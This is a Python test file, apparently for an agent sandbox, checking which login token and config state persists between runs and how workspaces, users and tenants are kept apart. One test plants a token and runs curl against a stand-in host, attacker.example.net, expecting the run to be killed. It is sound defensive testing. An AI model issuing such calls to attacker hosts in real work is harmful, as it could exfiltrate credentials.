# SPDX-License-Identifier: Apache-2.0
"""What a policy's `state` carries from one run to the next, and what it does not."""

import pytest

from background import finish, sandbox, service
from machines import MEMORY, TCG
from rig.agent import FAILED, KILLED
from users import as_nobody

STATE = "state: {name: tool, paths: [~/.tool, ~/.config/tool.json], login: ~/.tool/token}\n"
LOG_IN = "mkdir -p ~/.tool && echo first >~/.tool/token"
SHOW = "cat ~/.tool/token 2>/dev/null || echo none"


def shell(agent, script, *options, policy=STATE):
    return agent.run(policy, "sh", "-ec", script, options=options)


def token(agent, *options, policy=STATE):
    return shell(agent, SHOW, *options, policy=policy).check().stdout.strip()


def listed(agent):
    return agent.cli_json_lines("state", "list")


@pytest.mark.every_tier
def test_the_second_run_has_the_login_and_nothing_else(agent, runtime):
    secret = agent.folder / "secret"
    secret.write_text("the host's own")
    first = shell(
        agent,
        f"""{LOG_IN}; cd; mkdir .config; echo '{{}}' >.config/tool.json
        touch .profile .config/other; ln -s {secret} .tool/link; ln -s {agent.folder} .tool/up""",
    ).check()
    second = shell(agent, "cd; cat .tool/token; echo more >>.tool/token; find . ! -type d").check()

    assert sorted(second.stdout.split()) == ["./.config/tool.json", "./.tool/token", "first"]
    assert all("~/.tool/token is a real login" in run.stderr for run in (first, second))
    starts = agent.events("start")
    told = [m["mechanism"] for e in starts for m in e["mechanisms"] if m["rule"] == "state.tool"]
    assert told == ["new", "restored"]
    [kept] = listed(agent)
    assert (kept["workspace"], kept["sandbox"]) == (str(agent.workspace), starts[1]["sandbox"])
    [file] = agent.state_dir.glob("kept/*/*")
    assert (b"first\nmore" in file.read_bytes(), b"host's" in file.read_bytes()) == (True, False)


def test_a_kill_or_an_excess_keeps_what_was_there(agent):
    shell(agent, LOG_IN).check()
    spoil = "echo planted >~/.tool/token; "
    killed = shell(agent, spoil + "curl -s https://attacker.example.net")
    large = shell(agent, spoil + "truncate -s 1G ~/.tool/hole").check()

    assert (killed.status, "'tool' are not kept" in killed.stderr) == (KILLED, True)
    assert "not kept: it is over its `size`" in large.stderr
    assert token(agent) == "first"
    assert sum(event["action"] == "state" for event in agent.events("agent")) == 3


def test_workspaces_users_and_tenants_are_apart(agent):
    (other := agent.folder / "other").mkdir()
    everywhere = STATE.replace("}", ", scope: user}")
    shell(agent, LOG_IN).check()
    for option, value in ("--workspace", other), ("--user", "ann"), ("--tenant", "team"):
        assert token(agent, option, value) == "none"
    assert token(agent, policy=everywhere) == "none"

    shell(agent, LOG_IN, policy=everywhere).check()
    assert token(agent, "--workspace", other, policy=everywhere) == "first"
    assert token(agent, "--tenant", "team", policy=everywhere) == "none"
    assert len(listed(agent)) == 2


def test_of_runs_at_once_the_last_to_change_it_stays(agent):
    shell(agent, LOG_IN).check()
    change = "echo slow >~/.tool/token"
    with sandbox(agent, STATE) as idle, sandbox(agent, STATE, then=change) as slow:
        shell(agent, "echo quick >~/.tool/token; touch ~/.tool/more").check()
        assert "in place of what sandbox" in finish(slow)[2]
        finish(idle)
    with sandbox(agent, STATE, then="cat ~/.tool/*; touch ~/.tool/more") as late:
        agent.cli("state", "drop", "tool").check()
        _, out, err = finish(late)

    assert (out, "dropped meanwhile" in err, listed(agent)) == ("slow\n", True, [])


def test_a_user_drops_their_own_and_damage_stops_the_run(shared):
    def user(*arguments):
        return as_nobody(shared, [shared.machine.corpoclaw, *arguments])

    with service(shared):
        as_nobody(shared, shared.run_argv(STATE, "sh", "-c", LOG_IN)).check_returncode()
        shell(shared, LOG_IN).check()
        assert user("state", "list").stdout.count("\ntool ") == 1
        [roots] = shared.state_dir.glob("kept/0/*")
        roots.write_bytes(roots.read_bytes()[:-30])
        refused = shell(shared, "touch ran")
        shared.cli("state", "drop", "tool").check()
        assert [kept["user"] for kept in listed(shared)] == ["nobody"]
        assert [user("state", "drop", "tool").returncode for _ in range(2)] == [0, 1]

    assert (refused.status, "its file is damaged" in refused.stderr) == (FAILED, True)
    actors = [e["actor"].split()[0] for e in shared.events("admin") if e["action"] == "drop_state"]
    assert actors == ["root", "nobody"]


def test_a_ceiling_decides_whether_any_is_kept(agent):
    agent.start(f"ceiling: {agent.policy_file('')}")
    assert "state: tool" in shell(agent, LOG_IN).check().stderr
    assert listed(agent) == []

    ceiling = agent.policy_file("permit: {state: 1GiB}")
    agent.configure(f"ceiling: {ceiling}")
    agent.cli("agent", "reload").check()
    shell(agent, LOG_IN).check()
    assert token(agent) == "first"


@pytest.mark.soak  # it boots two more machines
def test_a_template_neither_gets_nor_leaves_any(agent, template_store, disk_template):
    shell(agent, LOG_IN).check()
    template_store.share_kernel(agent)
    warm_up = "test ! -e ~/.tool && mkdir ~/.tool && echo warmed >~/.tool/token"
    built = agent.cli(
        *("template", "build", "own", *TCG, "--memory", MEMORY, "--warm-up", warm_up),
        *("--policy", agent.policy_file(STATE), "--workspace", agent.workspace),
    )

    assert "a template holds no state" in built.check().stderr
    clone = shell(agent, f"{SHOW}; echo second >~/.tool/token", *disk_template.install(agent))
    assert (clone.check().stdout, token(agent)) == ("first\n", "second")
